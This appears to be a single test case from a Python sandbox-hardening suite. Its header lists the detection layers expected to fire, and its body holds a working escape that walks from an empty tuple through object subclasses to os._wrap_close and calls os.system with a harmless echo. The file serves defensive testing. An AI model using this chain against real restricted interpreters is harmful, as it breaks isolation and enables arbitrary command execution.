# ---
# title: Walk from a tuple to a class that os defines
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# Every class is a subclass of object, and a method knows its module's globals.
found = next(c for c in ().__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close")
found.close.__globals__["system"]("echo ran")
